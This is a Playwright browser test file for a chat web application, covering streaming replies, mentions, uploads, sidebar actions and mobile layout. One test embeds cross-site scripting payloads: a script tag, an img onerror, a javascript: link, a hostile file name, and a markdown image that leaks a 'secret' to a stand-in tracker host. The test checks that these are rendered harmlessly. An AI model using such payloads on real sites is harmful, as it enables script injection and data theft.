"""Writing, reading and finding chats."""

import re

from playwright.sync_api import expect

from tests.support.browser import (
    PHONE,
    button,
    check_accessible,
    composer,
    converse,
    follow,
    long_session,
    say,
    session_of,
    turns,
)
from tests.support.documents import picture
from tests.support.provider import Call, Hold, Reason
from tests.tools.skills.zips import install, skill

ANSWER = """# Plan

| Part | Cost |
|---|--:|
| Filter &amp; hose | 12 |

```python
def f(): return "<b>"
```
"""
HOSTILE = (
    "<script>window.hacked = 1</script>\n\n<img src=x onerror='window.hacked = 1'> "
    "![leak](http://tracker.invalid/p.png?secret) [click](javascript:window.hacked=1)\n\n"
    + ">" * 5000
    + " deep"
)


def test_an_answer_streams_with_its_reasoning_tools_tables_and_code(server, visit, provider, tmp_path):
    session = server.client.create_session(title="A test", context={"folder": str(tmp_path)}).id
    page = visit(server, f"/chat/{session}", permissions=["clipboard-read", "clipboard-write"])
    provider.script(Reason("Let me see."), Call("append", {"text": "the menu.", "until": "go"}))
    provider.script(
        f"{ANSWER}See [the guide].\n\n", hold := Hold(), "The end.\n\n[the guide]: https://a.example"
    )
    say(page, "Plan it")

    expect(page.get_by_role("log", name="Output of append")).to_have_text("Working on the menu.")
    page.reload()
    expect(page.get_by_role("log", name="Output of append")).to_have_text("Working on the menu.")
    (tmp_path / "go").touch()

    expect(page.get_by_role("cell", name="Filter & hose")).to_be_visible()
    expect(page.locator(".hljs-keyword").first).to_have_text("def")
    expect(page.get_by_text("Let me see.")).to_have_count(0)
    hold.release()
    expect(turns(page)).to_contain_text(
        re.compile(r"The end\..*scripted · \d+ tokens in, \d+ out · [\d.]+ s")
    )

    expect(page.get_by_role("link", name="the guide")).to_have_attribute("href", "https://a.example")
    page.get_by_text("Reasoning", exact=True).click()
    page.get_by_text("append", exact=True).click()
    expect(turns(page)).to_contain_text(re.compile("Let me see.*Did the menu."))
    button(page, "Copy the code").click()
    assert page.evaluate("navigator.clipboard.readText()") == 'def f(): return "<b>"'

    provider.script("Why?\nHow much?")
    button(page, "Suggest follow-ups").click()
    button(page, "How much?").wait_for()
    check_accessible(page)
    button(page, "How much?").click()
    expect(turns(page).last).to_contain_text("You said: How much?")


def test_what_a_model_or_a_file_name_says_stays_text_and_fetches_nothing(page, provider):
    name = "<img src=x onerror=alert(1)>.txt"
    page.locator("input[type=file]").set_input_files(
        {"name": name, "mimeType": "text/plain", "buffer": b"Text."}
    )
    button(page, f"Remove {name}").wait_for()
    expect(page.get_by_role("progressbar")).to_have_count(0)
    provider.script(HOSTILE.partition("\n\n>")[0])
    provider.script(HOSTILE)
    converse(page, "<b>Bold</b>", "Deeper")

    expect(turns(page).first).to_contain_text(re.compile("<b>Bold</b>.*<script>window.hacked = 1</script>"))
    expect(turns(page).last).to_contain_text("deep")
    expect(page.get_by_role("link", name=name)).to_be_visible()
    expect(turns(page).first.get_by_role("link", name="leak")).to_have_attribute(
        "href", "http://tracker.invalid/p.png?secret"
    )
    assert turns(page).locator("img, script, b, [href^=javascript]").count() == 0
    assert page.evaluate("window.hacked") is None


def test_pickers_commands_and_mentions_reach_the_turn(server, visit, provider):
    client = server.client
    client.create_agent("poet", instructions="Answer in verse.")
    base = client.create_knowledge_base("Handbook").id
    install(client, skill())
    client.add_mcp_server("shop", command="true")
    provider.pages["/v1/models"]["data"].append({"id": "other"})
    page = visit(server)
    check_accessible(page)

    # The session that this makes has the choices of the time.
    page.route("**/sessions", lambda route: (route.fetch(), route.abort()), times=1)
    composer(page).fill("Lost")
    composer(page).press("Enter")
    expect(page.get_by_role("alert")).to_contain_text("cannot be reached")
    composer(page).clear()

    page.get_by_label("Agent").select_option("poet")
    page.get_by_label("Model", exact=True).select_option("openai:other")
    composer(page).press_sequentially("See @")
    expect(page.get_by_role("listbox").get_by_role("option")).to_have_text(
        [re.compile(each) for each in ("Handbook", "pdf-forms", "shop")]
    )
    check_accessible(page)
    composer(page).press("Enter")
    composer(page).press_sequentially("@pdf")
    composer(page).press("Tab")
    converse(page, "Hello")

    request = provider.requests[0]
    assert (request["model"], "in verse" in str(request), "blue ink" in str(request)) == ("other", True, True)
    assert str(base) in str(server.rows("SELECT options FROM turns"))
    expect(page.get_by_role("list", name="Files and mentions")).to_have_text("Handbook")

    page.get_by_label("Reasoning effort").select_option("high")
    expect(page.get_by_text("Effort: high")).to_be_visible()
    composer(page).press_sequentially("/und")
    page.get_by_role("option", name="/undo").wait_for()
    composer(page).press("Enter")
    composer(page).press("Enter")
    expect(turns(page)).to_have_count(0)
    expect(page.get_by_text("Took back")).to_be_visible()

    converse(page, "/etc/hosts is a file")
    assert provider.requests[-1]["reasoning_effort"] == "high"


def test_files_are_dropped_and_pasted_with_progress(server, page, provider):
    def give(event, name, data, times=1):
        script = """([type, name, data, times]) => {
            const files = new DataTransfer();
            files.items.add(new File([new Uint8Array(data)], name));
            const Kind = type === "drop" ? DragEvent : ClipboardEvent;
            const options = { bubbles: true, dataTransfer: files, clipboardData: files };
            while (times--) document.querySelector("textarea").dispatchEvent(new Kind(type, options));
        }"""
        page.evaluate(script, [event, name, list(data), times])

    held = []
    page.route("**/attachments", lambda route: held.append(route), times=1)
    composer(page).fill("Look")
    give("drop", "notes.txt", b"The code is 4471.", times=2)
    expect(page.get_by_role("progressbar", name="Uploading notes.txt").first).to_be_visible()
    expect(button(page, "Send")).to_be_disabled()
    while not held:
        page.wait_for_timeout(10)
    held[0].continue_()

    expect(page.get_by_role("progressbar")).to_have_count(0)
    page.route("**/attachments", lambda route: route.fulfill(body="<h1>Sign in to the proxy</h1>"), times=1)
    give("drop", "astray.txt", b"Never there.")
    expect(page.get_by_role("alert")).to_contain_text("astray.txt")
    give("paste", "image.png", picture(""))
    give("drop", "wrong.txt", b"Not this one.")
    expect(page.get_by_role("list", name="Files and mentions").get_by_role("listitem")).to_have_count(3)
    expect(page.get_by_role("progressbar")).to_have_count(0)
    button(page, "Remove wrong.txt").click()
    expect(composer(page)).to_have_value("Look")
    converse(page, "Look")

    assert all(each in str(provider.requests[0]) for each in ("4471", "data:image/jpeg"))
    expect(page.get_by_role("img", name="image.png")).to_have_js_property("naturalWidth", 1240)
    assert sorted(each.title for each in server.client.list_attachments(session_of(page)).items) == [
        "image.png",
        "notes.txt",
    ]


def test_the_sidebar_searches_pins_renames_and_deletes_several(server, visit):
    client = server.client
    for title in ("Beta", "Gamma"):
        client.create_session(title=title)
    prompts = ["The heliotrope blooms." if number == 2 else f"Filler {number}" for number in range(45)]
    alpha = long_session(server, prompts, "Alpha")
    page = visit(server)
    sidebar = page.get_by_role("navigation")
    chats = sidebar.get_by_role("listitem")

    def choose(title, action):
        chats.filter(has_text=title).hover()
        button(page, f"More for {title}").click()
        page.get_by_role("menuitem", name=action).click()

    choose("Beta", "Pin")
    expect(chats.get_by_role("link")).to_have_text(["Beta", "Alpha", "Gamma"])
    choose("Gamma", "Rename")
    page.keyboard.type("Delta\n")
    expect(chats.get_by_role("link")).to_have_text(["Beta", "Delta", "Alpha"])
    expect(sidebar.get_by_role("link", name="Delta")).to_be_focused()
    button(page, "Skip the sidebar").press("Enter")
    expect(page.get_by_role("heading", level=1)).to_be_focused()

    page.keyboard.press("Control+k")
    expect(page.get_by_role("searchbox")).to_be_focused()
    page.keyboard.type("heliotrope")
    sidebar.get_by_role("link", name="heliotrope blooms").click()
    expect(turns(page).filter(has_text="heliotrope")).to_be_in_viewport()

    client.rewind(alpha, turn_id=client.list_turns(alpha).items[0].id)
    expect(turns(page)).to_have_count(1)
    page.get_by_role("searchbox").fill('"Filler 5"')
    sidebar.get_by_role("link", name="Filler 5").click()
    button(page, "Switch to it").click()
    expect(turns(page).filter(has_text="Filler 5")).to_be_in_viewport()
    page.get_by_role("searchbox").fill("")
    expect(chats).to_have_count(3)

    choose("Alpha", "Select several")
    sidebar.get_by_label("Delta").check()
    button(page, "Delete 2").click()
    check_accessible(page)
    button(page.get_by_role("dialog"), "Delete").click()
    expect(chats.get_by_role("link")).to_have_text(["Beta"])
    expect(page.get_by_role("heading", level=1)).to_have_text("New chat")
    assert client.list_sessions().total == 1

    follow(page, f"/chat/{alpha}")
    expect(page.get_by_text("This chat is not here")).to_be_visible()


def test_enter_while_composing_does_not_send(server, page):
    keyboard = page.context.new_cdp_session(page)
    composer(page).focus()
    keyboard.send("Input.imeSetComposition", {"text": "にほん", "selectionStart": 3, "selectionEnd": 3})
    page.keyboard.press("Enter")
    keyboard.send("Input.insertText", {"text": "日本"})
    # Safari ends the composition before it reports the key.
    composer(page).dispatch_event("keydown", {"key": "Enter", "keyCode": 229, "bubbles": True})
    page.keyboard.press("Shift+Enter")
    page.keyboard.type("語")
    page.keyboard.press("Enter")

    expect(turns(page)).to_have_attribute("data-status", "completed")
    (turn,) = server.client.list_turns(session_of(page)).items
    assert turn.prompt.split() == ["日本", "語"]


def test_it_is_a_small_load_works_on_a_phone_and_keeps_a_chosen_theme(server, visit, provider):
    page = visit(server, viewport=PHONE, has_touch=True, is_mobile=True)
    provider.script(ANSWER + "x" * 300)
    composer(page).fill("Two")
    composer(page).press("Enter")
    expect(composer(page)).to_have_value("Two\n")
    button(page, "Send").tap()
    expect(turns(page)).to_have_attribute("data-status", "completed")
    page.locator(".hljs-keyword").first.wait_for()
    sizes = page.evaluate("performance.getEntries().map(each => each.transferSize ?? 0)")
    assert 50_000 < sum(sizes) < 300_000
    assert (
        page.evaluate("performance.getEntries().filter(each => each.name.includes('/assets/')).length") < 10
    )
    check_accessible(page)

    button(page, "Show the sidebar").tap()
    button(page, "Theme and account").tap()
    page.get_by_role("menuitem", name="Dark").tap()
    page.get_by_role("link", name="New chat").tap()
    expect(page.get_by_role("navigation")).to_have_count(0)
    page.reload()
    expect(page.locator("body")).to_have_css("background-color", "rgb(27, 28, 30)")
